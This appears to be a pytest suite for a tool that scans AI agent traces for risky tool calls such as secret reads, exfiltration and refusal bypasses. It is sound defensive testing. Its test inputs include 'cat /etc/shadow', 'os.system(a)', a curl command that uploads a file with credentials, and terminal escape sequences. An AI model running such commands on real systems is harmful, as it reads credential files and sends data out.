import gzip
import json
import subprocess

import pytest

from sandbox_escape.formats.reading import Reading
from tests.support.processes import COMMAND
from tests.support.sidecar import run
from tests.support.spans import CAPTURES, DATA, capture, findings_by_span, request, spans_of, tool_span

CAPTURE = DATA / "captures" / "vercel-ai-v6.json"
RULES = DATA / "format-1" / "rules.yaml"


def test_demo():
    status, output, error = run("demo")
    assert (status, error) == (0, "")
    assert all(word in output for word in ("none", "python_os_import", "mention", "critical", "data_exfiltration"))
    assert output.index("refused_action") < output.index("refusal_bypass")


def test_the_demo_agent_sends_to_any_endpoint(backend):
    status, output, _ = run("demo", "--endpoint", backend.url)
    assert status == 0
    assert backend.spans()[0].trace_id.hex() in output


def test_scan_groups_by_pattern_and_tool():
    status, output, _ = run("scan", CAPTURE, "-", stdin=gzip.compress(capture("mlflow.binpb")))
    assert status == 0
    assert output.splitlines()[2].split()[:4] == ["host_secret_read", "run_code", "medium", "2"]


@pytest.mark.parametrize(("severity", "expected"), [("medium", 1), ("HIGH", 0)])
def test_scan_as_json_for_ci(severity, expected):
    status, output, _ = run("scan", CAPTURE, "--format=json", "--fail-on", severity)
    assert status == expected
    assert {finding["span_id"] for finding in json.loads(output)["findings"]} == set(CAPTURES[CAPTURE.name]["expect"])


@pytest.mark.parametrize("name", ["out.jsonl", "out.binpb.gz"])
def test_scan_writes_enriched_traces(tmp_path, name):
    assert run("scan", CAPTURE, "--output", tmp_path / name)[0] == 0
    with (tmp_path / name).open("rb") as file:
        written = b"".join(batch.payload for batch in Reading().batches(file))
    assert findings_by_span(spans_of(written)) == CAPTURES[CAPTURE.name]["expect"]
    assert "would destroy it" in run("scan", tmp_path / name, "--output", tmp_path / name)[2]


def test_scan_reports_damage_and_goes_on():
    status, output, error = run("scan", "-", CAPTURE, stdin=b'{"resourceSpans": 1}')
    assert status == 2
    assert "line 1: not OTLP/JSON: resourceSpans must be an array" in error
    assert "3 findings" in output


def test_span_text_cannot_steer_the_terminal():
    _, output, _ = run("scan", stdin=request(tool_span("\x1b[2J [bold]/etc/shadow", tool="[/x]\x07")))
    assert r"\x1b[2J [bold]/etc/shadow" in output
    assert r"[/x]\x07" in output


def test_scan_does_not_overwrite_its_standard_input(tmp_path):
    (saved := tmp_path / "saved.binpb").write_bytes(capture("mlflow.binpb"))
    with saved.open("rb") as stdin:
        assert subprocess.run([*COMMAND, "scan", "--output", saved], stdin=stdin, capture_output=True).returncode == 2
    assert saved.read_bytes() == capture("mlflow.binpb")


def test_a_terminal_without_unicode():
    status, output, _ = run("scan", stdin=request(tool_span("é /etc/shadow")), env={"PYTHONIOENCODING": "ascii"})
    assert (status, "? /etc/shadow" in output) == (0, True)


def test_rules_list_and_check(rules_file):
    assert all(word in run("rules", "list", "--rules", RULES)[1] for word in ("js_vm_module", "custom.prod_database"))
    assert run("rules", "check", RULES)[:2] == (0, "ok: 1 rule with 2 examples, 2 allowed, 1 override, 1 convention\n")
    status, _, error = run("rules", "check", rules_file("rules: [{id: a}]"))
    assert (status, "rule 'a': pattern: is required" in error) == (2, True)


def test_rules_test_says_what_where_and_why():
    output = run("rules", "test", "--rules", RULES, "--tool=code_search", "os.system(a)")[1]
    assert all(words in output for words in ("shell_invocation high", "in the arguments", "an override makes it high"))
    assert "custom.prod_database" in output.splitlines()[-1]
    assert "It is a Python REPL" in run("rules", "test", "--rules", RULES, "--tool=python_repl", "import os")[1]


def test_rules_test_shows_the_actions_that_it_read(rules_file):
    rules = rules_file("rules: [{id: out, action: {does: connect}, after: host_secret_read}]")
    command = ("rules", "test", "--rules", rules, "--cwd=/work", "curl -u me:Zq8xW3vT9r -T ../a example.org")
    lines = [line.strip() for line in run(*command)[1].splitlines()]
    assert lines[:4] == ["Actions", "run curl -u me:[REDACTED] -T ../a example.org", "read /a", "connect example.org"]
    assert lines[-1] == "Applied only --after another finding: custom.out"
    assert "Matches {does: connect}" in run(*command, "--after=host_secret_read")[1]


def test_rules_evaluate(rules_file):
    calls = [("a", "import os"), ("a", "cat /etc/shadow"), ("b", "ls"), ("b", "ls")]
    corpus = rules_file("\n".join(json.dumps({"run": name, "arguments": {"c": c}}) for name, c in calls), "c.jsonl")
    report = json.loads(run("rules", "evaluate", corpus, "--format=json")[1])
    shares = {row["severity"]: (row["call_share"], row["run_share"]) for row in report["at_least"]}
    assert shares == {"critical": (0, 0), "high": (0.25, 0.5), "medium": (0.25, 0.5), "low": (0.5, 0.5)}
    assert "c.jsonl:2:" in run("rules", "evaluate", rules_file('{"result": ""}\n{', "c.jsonl"))[2]


CALLS = [{"run": "a", "tool": "bash", "arguments": text} for text in ("ls", "import os", "cat /etc/shadow \x1b[2J")]


@pytest.mark.parametrize(("which", "lines"), [("all", [2, 3]), ("medium", [3]), ("python_os_import", [2])])
def test_rules_evaluate_lists_the_calls_behind_a_count(rules_file, which, lines):
    corpus = rules_file("\n".join(map(json.dumps, CALLS)), "c.jsonl")
    report = json.loads(run("rules", "evaluate", corpus, "--format=json", "--list", which)[1])
    assert [call["line"] for call in report["listed"]] == lines


def test_rules_evaluate_reads_an_array_in_utf16_and_names_other_causes(rules_file):
    corpus = rules_file(json.dumps(CALLS, indent=2).encode("utf-16"), "c.json")
    output = run("rules", "evaluate", corpus, "--list=high")[1]
    assert ("3 calls in 1 run" in output, "cat /etc/shadow" in output, "\x1b" in output) == (True, True, False)
    assert "did you mean python_os_import?" in run("rules", "evaluate", corpus, "--list=python_os")[2]
    assert "seems to be a table" in run("rules", "evaluate", rules_file("run,tool\na,b\n", "c.csv"))[2]


@pytest.mark.parametrize("content", ["", "# Nothing yet.\n", "rules: []"])
def test_an_empty_rules_file_gets_a_warning(rules_file, content):
    status, _, error = run("rules", "check", rules_file(content))
    assert (status, "rules.yaml holds no rules" in error) == (0, True)
